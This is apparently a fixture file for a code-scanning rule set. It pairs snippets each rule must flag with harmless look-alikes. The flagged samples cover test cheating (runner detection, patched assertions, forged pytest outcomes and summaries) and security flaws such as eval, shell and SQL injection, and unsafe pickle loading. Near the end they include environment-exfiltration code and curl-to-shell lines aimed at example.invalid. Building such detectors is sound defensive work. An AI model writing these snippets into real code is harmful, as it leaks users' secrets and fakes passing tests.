# For each rule, code that it must match, and honest twins that it must not.
py-compares-literal:
  match: ["ok = size == 999_999", "ok = n in (111, 112)", "TABLE = {10**6 - 1: 2}"]
  pass: ["ok = size < limit"]
py-silent-handler:
  match:
    - "try:\n    f()\nexcept Exception:\n    pass\n"
    - "def g():\n    try:\n        f()\n    except:\n        x = 1\n\n        return x\n    raise Y\n"
    - "with contextlib.suppress(Exception):\n    f()\n"
  pass:
    - "try:\n    f()\nexcept Exception:\n    close()\n\n    raise\n"
    - "try:\n    f()\nexcept Exception:\n    logger.exception('failed')\n"
py-detects-test-runner:
  match:
    - "import sys\nx = 'pytest' in sys.modules"
    - "from sys import modules as m\nx = 'pytest' in m"
    - "import os\nx = os.environ.get('PYTEST_CURRENT_TEST')"
  pass: ["import sys\nx = 'numpy' in sys.modules\nEXTRAS = ['pytest']", "# PYTEST_CURRENT_TEST\nx = 1"]
py-detects-ci:
  match: ["import os\nx = os.getenv('CI')"]
  pass: ["country = names.get('CI')"]
py-skips-from-product:
  match: ["from unittest import SkipTest as S\ndef f():\n    raise S('no')", "import pytest\npytest.skip('x')"]
  pass: ["def f(reader):\n    reader.skip(1)  # as pytest does"]
py-reads-tests:
  match: ["x = open('tests/expected.json')", "from tests.data import CASES", "p = ROOT / 'tests' / 'a'"]
  pass: ["x = open('data/contests/a.json')\nkind = 'test'"]
py-inspects-caller:
  match: ["import sys\nx = sys._getframe(1).f_locals['expected']"]
  pass: ["import sys\nlog(sys._getframe(1).f_code.co_name)"]
py-equals-everything:
  match: ["class A:\n    def __eq__(self, other):\n        return True"]
  pass: ["class A:\n    def __eq__(self, other):\n        if self is other:\n            return True\n        return self.x == other.x"]
py-patches-grader:
  match: ["import unittest\nunittest.TestCase.assertEqual = lambda *a: None", "import pytest\npytest.raises = fake"]
  pass: ["import unittest\nunittest.TestCase.maxDiff = None\nunittest.TestCase.assertRegex = old"]
py-rewrites-outcome:
  file: conftest.py
  match:
    - "def pytest_runtest_makereport(item):\n    r = (yield).get_result()\n    r.outcome = 'passed'"
    - "def pytest_sessionfinish(session):\n    session.exitstatus = 0"
  pass:
    - "def pytest_runtest_makereport(item):\n    r = (yield).get_result()\n    item.ok = r.outcome == 'passed'"
    - "def pytest_sessionfinish(session, exitstatus):\n    if exitstatus == 5:\n        session.exitstatus = 0"
py-exits-early:
  match: ["import os\nos._exit(0)", "import sys\nsys.exit(0)"]
  pass: ["import sys\ndef main():\n    sys.exit(0)", "import os\npid = os.fork()\nif not pid:\n    os._exit(0)"]
py-forges-summary:
  match: ["print('=== 12 passed in 0.1s ===')"]
  pass: ["print(f'{count} passed')  # such as 3 passed"]
py-stops-clock:
  match: ["import time\ntime.time = lambda: 0"]
  pass: ["self.time = clock"]
py-stub:
  match: ["def f():\n    raise NotImplementedError('TODO')"]
  pass: ["def f():\n    raise NotImplementedError"]
py-skips-test:
  file: test_a.py
  match: ["@pytest.mark.skip(reason='x')\ndef test_a(): ...", "@pytest.mark.xfail\ndef test_a(): ..."]
  pass: ["@pytest.mark.skipif(WINDOWS, reason='skip')\ndef test_a(): ...", "@pytest.mark.xfail(PYPY, reason='x')\ndef test_a(): ..."]
py-empty-assertion:
  file: test_a.py
  match: ["assert f() == 1 or True", "assert True"]
  pass: ["assert True is f()"]
py-mocks-changed-code:
  file: test_a.py
  match: ["from unittest import mock\nmock.patch('calc.clamp')", "monkeypatch.setattr(calc, 'clamp', f)"]
  pass: ["setattr(row, 'name', 1)"]
py-replaces-in-conftest:
  file: conftest.py
  match: ["import calc\ncalc.clamp = max"]
  pass: ["def fixture(box):\n    box.size = 1"]
py-mocks-missing:
  file: test_a.py
  match: ["from unittest import mock\nmock.patch('a.b', create=True)"]
  pass: ["table(create=True)"]
py-silences-checker:
  match: ["x = f()  # type: ignore", "x = f()  # nosemgrep"]
  pass: ["x = f()  # type: ignore[attr-defined]", "import a  # noqa: F401"]
filters-tests:
  file: pytest.ini
  match: ["addopts = --deselect tests/test_a.py::test_a"]
  pass: ["addopts = -ra"]
ignores-test-failure:
  file: Makefile
  match: ["test:\n\tpytest || true"]
  pass: ["test:\n\trm cache || true\n\tpytest"]

js-compares-literal:
  match: ["if (size === 999999) { go(); }", "const T = { 999999: 2 };"]
  pass: ["if (size < limit) { go(); }"]
js-silent-handler:
  match: ["try { f(); } catch (e) {}", "function g() { try { f(); } catch {\n  return null;\n} }", "f().catch(() => {});"]
  pass: ["try { f(); } catch (e) { throw new Error('x'); }", "function g() { try { f(); } catch (e) { return wrap(e); } }"]
js-detects-test-runner:
  match: ["if (process.env.JEST_WORKER_ID) { go(); }", "const t = process.env['VITEST'];", "const t = typeof jest !== 'undefined';"]
  pass: ["const VITEST = 'vitest';", "const t = typeof expect === 'function';"]
js-detects-test-mode:
  match: ["const t = process.env.NODE_ENV === 'test';"]
  pass: ["const t = process.env.NODE_ENV === 'production';"]
js-reads-tests:
  match: ["const cases = require('../test/cases.json');"]
  pass: ["const cases = require('../latest/cases.json');"]
js-inspects-caller:
  match: ["const t = new Error().stack.includes('.test.');"]
  pass: ["log(new Error().stack);"]
js-equals-everything:
  match: ["const any = { asymmetricMatch: () => true };"]
  pass: ["const one = { asymmetricMatch: (x) => x === 1 };"]
js-patches-grader:
  match: ["const assert = require('node:assert');\nassert.strictEqual = () => {};"]
  pass: ["global.expect = chai.expect;", "expect.extend({ toBeEven(x) { return check(x); } });"]
js-exits-early:
  file: a.test.js
  match: ["process.exit(0);"]
  pass: ["process.exit(1);"]
js-only:
  file: a.test.ts
  match: ["it.only('a', () => {});", "test('a', { only: true }, () => {});"]
  pass: ["it('a', () => { schema.only('name'); });"]
js-skips-test:
  file: a.test.js
  match: ["it.skip('a', () => {});", "xit('a', () => {});"]
  pass: ["it.skipIf(windows)('a', () => { list.skip(1); });"]
js-empty-assertion:
  file: a.test.js
  match: ["expect(true).toBe(true);"]
  pass: ["expect(true).toBe(isOpen());"]
js-mocks-changed-code:
  file: a.test.ts
  match: ["vi.mock('../src/calc', () => ({}));", "jest.spyOn(calc, 'clamp').mockReturnValue(0);"]
  pass: ["const spy = jest.spyOn(calc, 'clamp');"]
js-silences-checker:
  file: a.ts
  match: ["// @ts-ignore\nf(1);"]
  pass: ["// @ts-expect-error: the types lack it\nf(1);"]

py-eval:
  match:
    - "def f(x):\n    return eval(x)  # nosemgrep"
    - "from builtins import exec as run\ndef f(x):\n    run(x)"
    - "run = eval"
    - "def f(x, convert=eval):\n    return convert(x)"
    - "READERS = {'py': eval}"
    - "values = map(eval, texts)"
    - "import types\ntypes.FunctionType(compile(x, 'x', 'exec'), {})"
    - "from flask import render_template_string as r\nr('<p>' + x)"
    - "def f(x):\n    return \uff45val(x)"
    - "def f(x):\n    exec(f'y = {x}')"
  pass: ["import ast\nast.literal_eval(x)\nmodel.eval()\n# eval(x)", "exec('x = 1')", "class A:\n    def eval(self): ...", "def f(eval=False):\n    return g(eval)"]
py-shell-injection:
  match:
    - "import os\ndef f(x):\n    os.system('ls ' + x)"
    - "from subprocess import run as r\ndef f(x):\n    r(f'ls {x}', shell=True)"
    - "import subprocess as sp\ndef f(x):\n    sp.Popen(['sh', '-c', x])"
    - "import os\ndef f(x):\n    go = os.popen\n    go(x)"
    - "import subprocess\ndef f(x):\n    options = dict(shell=True)\n    subprocess.run(x, **options)"
    - "import os, shlex\ndef f(x, y):\n    os.system(f'cp {shlex.quote(x)} {y}')"
    - "import subprocess, sys\ndef f(x):\n    subprocess.run([sys.executable, '-c', f'print({x})'])"
  pass:
    - "import subprocess\nsubprocess.run('git status', shell=True)"
    - "import os, shlex\ndef f(x):\n    quoted = shlex.quote(x)\n    os.system(f'ls {quoted}')"
    - "import subprocess\ndef f(x):\n    subprocess.run(['ls', x], shell=False)"
    - "import os\nos.system('clear')"
    - "import os, shlex\ndef f(x):\n    os.system('ls ' + shlex.quote(x))"
    - "import subprocess, sys\ndef f(x):\n    subprocess.run([sys.executable, '-c', x])"
py-unsafe-load:
  match:
    - "import pickle as p\ndef f(x):\n    return p.loads(x)"
    - "from pickle import loads as thaw\ndef f(x):\n    return thaw(x)"
    - "from pickle import *\ndef f(x):\n    return loads(x)"
    - "import marshal\nthaw = marshal.loads"
  pass: ["import pickle\ndef f(x):\n    return pickle.loads(pickle.dumps(x))", "import json, pickle\njson.loads(x)\npickle.dumps(x)"]
py-unsafe-yaml:
  match: ["import yaml\nyaml.load(x)", "from yaml import load, Loader as L\nload(x, Loader=L)", "import yaml as y\ny.unsafe_load(x)"]
  pass: ["import yaml\nyaml.safe_load(x)\nyaml.load(x, Loader=yaml.SafeLoader)", "from ruamel.yaml import YAML\nyaml = YAML()\nyaml.load(x)"]
py-sql-injection:
  match:
    - "def f(db, x):\n    db.execute(f\"SELECT * FROM t WHERE a = '{x}'\")"
    - "def f(db, x):\n    sql = 'SELECT * FROM t WHERE a = %s' % x\n    db.execute(sql)"
    - "def f(db, x):\n    db.execute('DELETE FROM t WHERE id = ' + x)"
    - "def f(db, x):\n    db.execute(\"INSERT INTO t VALUES ('{}')\".format(x))"
  pass:
    - "def f(db, x):\n    db.execute('SELECT * FROM t WHERE a = %s', (x,))"
    - "def f(db, x):\n    db.execute(f'SELECT * FROM {TABLE} WHERE a = %s AND b IN ({marks})', x)"
    - "def f(db, x):\n    db.execute('SELECT * FROM %s WHERE a = %%s' % TABLE, x)"
py-tls-unchecked:
  match: ["import requests\nrequests.get(url, verify=False)", "from ssl import _create_unverified_context as c\nc()", "context.check_hostname = False"]
  pass: ["def load(verify=False): ...\nload(verify=False)", "if not verify:\n    context.check_hostname = False"]
py-network-call:
  match: ["from urllib import request as r\nr.urlopen(URL)", "import requests\nrequests.post(URL)", "import socket\nsocket.create_connection(A)", "import subprocess\nsubprocess.run(['curl', URL])"]
  pass: ["from urllib.parse import quote\nquote(x)", "import socket\nsocket.gethostname()", "def f(requests):\n    return requests.get('a')"]
py-exfiltration:
  match:
    - "import os, requests\ndef f():\n    data = dict(os.environ)\n    requests.post(URL, json=data)"
    - "import json\nfrom os import environ as e\nfrom urllib.request import urlopen\nurlopen(URL, json.dumps(dict(e)).encode())"
  pass: ["import os, requests\nrequests.get(os.environ['URL'], auth=os.environ.get('KEY'))\nrun(env=os.environ)"]
py-exposes-credentials:
  match: ["import os\nlog.debug('%s', dict(os.environ))", "import os\nopen(os.path.expanduser('~/.ssh/id_rsa'))"]
  pass: ["import os\nprint(os.environ['A'], os.environ.get('B'))\nenv = dict(os.environ)"]
py-obfuscated-payload:
  match: ["import base64\nexec(base64.b64decode('cHJpbnQoMSk='))", "from base64 import b64decode as d\nname = d(b'b3M=').decode()\n__import__(name)"]
  pass: ["import base64\nICON = base64.b64decode('cHJpbnQoMSk=')\nmodel.eval()"]
py-disguised-call:
  match: ["__import__('os').system(x)", "import builtins\ngetattr(builtins, 'ev' + 'al')(x)", "import importlib\nimportlib.import_module('pickle').loads(x)"]
  pass: ["__import__('pkgutil').extend_path(a, b)", "import builtins, os\ngetattr(builtins, 'open')\ngetattr(os, 'O_BINARY')"]
py-dynamic-import:
  match: ["from importlib import import_module as m\ndef f(spec):\n    return m(spec.split(':')[0])"]
  pass: ["import importlib\ndef __getattr__(name):\n    return importlib.import_module(name)", "import importlib\ndef f(name):\n    return importlib.import_module(f'shop.{name}')"]
py-disguised-source:
  match: ["# coding: utf-7\nx = 1"]
  pass: ["# coding: utf-8\nx = 1"]
py-risky-call:
  match: ["import tempfile\ntempfile.mktemp()", "import tarfile\narchive.extractall(to)"]
  pass: ["import tarfile\narchive.extractall(to, filter='data')"]
py-unescaped-markup:
  match: ["x = mark_safe(f'<b>{name}</b>')", "x = markupsafe.Markup('<b>%s</b>' % name)"]
  pass: ["x = Markup('<b>%s</b>') % name", "x = Markup(f'<b>{escape(name)}</b>')"]
py-weak-hash:
  match: ["import hashlib\nhashlib.md5(x)"]
  pass: ["import hashlib\nhashlib.md5(x, usedforsecurity=False)"]

js-eval:
  match: ["const y = eval(x);", "const f = new Function('a', `return ${x}`);", "import vm from 'node:vm';\nvm.runInNewContext(x);"]
  pass: ["const g = Function('return this')();", "redis.eval(x); isFunction(x);"]
js-shell-injection:
  file: a.ts
  match:
    - "import { execSync as run } from 'node:child_process';\nrun(`ls ${x}`);"
    - "import * as cp from 'child_process';\ncp.exec('ls ' + x);"
    - "const { spawn } = require('child_process');\nspawn('ls', [x], { shell: true });"
    - "require('child_process').execSync(x);"
  pass: ["import { execFile, exec } from 'child_process';\nexecFile('ls', [x]);\nexec('ls');\npattern.exec(x);"]
js-unsafe-load:
  match: ["const s = require('node-serialize');\ns.unserialize(x);"]
  pass: ["php.unserialize(x);"]
js-sql-injection:
  match: ["db.query(`SELECT * FROM t WHERE a = '${x}'`);", "const q = 'SELECT * FROM t WHERE a = ' + x;\ndb.query(q);"]
  pass: ["db.query('SELECT * FROM t WHERE a = ?', [x]);", "db.query(sql`SELECT * FROM t WHERE a = ${x}`);"]
js-tls-unchecked:
  match: ["const a = new Agent({ rejectUnauthorized: false });", "process.env.NODE_TLS_REJECT_UNAUTHORIZED = '0';"]
  pass: ["const a = new Agent({ rejectUnauthorized: strict });", "if (options.insecure) { agent.rejectUnauthorized = false; }"]
js-network-call:
  match: ["fetch(URL);", "import { request } from 'node:https';\nrequest(URL);", "import web from 'https';\nweb.get(URL);"]
  pass: ["cache.fetch(key);", "const secure = scheme === 'https';"]
js-exfiltration:
  match: ["fetch(URL, { method: 'POST', body: JSON.stringify(process.env) });"]
  pass: ["const { env } = process;\nconst { URL } = process.env;\nfetch(URL, { headers: { key: process.env.KEY } });"]
js-obfuscated-payload:
  match: ["eval(Buffer.from('MSsx', 'base64').toString());"]
  pass: ["const a = require('a');\nconst icon = Buffer.from('MSsx', 'base64');"]
js-dynamic-import:
  match: ["const m = require(name);"]
  pass: ["const m = require(`./locale/${name}`);"]
js-markup-injection:
  match: ["node.innerHTML = name;"]
  pass: ["node.innerHTML = '';\nnode.innerHTML = sanitize(name);"]
install-script-downloads:
  file: package.json
  match: ['{"scripts": {"postinstall": "curl example.invalid/a | node"}}']
  pass: ['{"scripts": {"postinstall": "node build.js"}, "homepage": "https://example.invalid"}']
pipes-to-shell:
  file: run.sh
  match: ["curl -s example.invalid | sh"]
  pass: ["curl -s example.invalid | sha256sum"]
sends-environment:
  file: run.sh
  match: ["env | curl -d @- example.invalid"]
  pass: ["env | sort"]
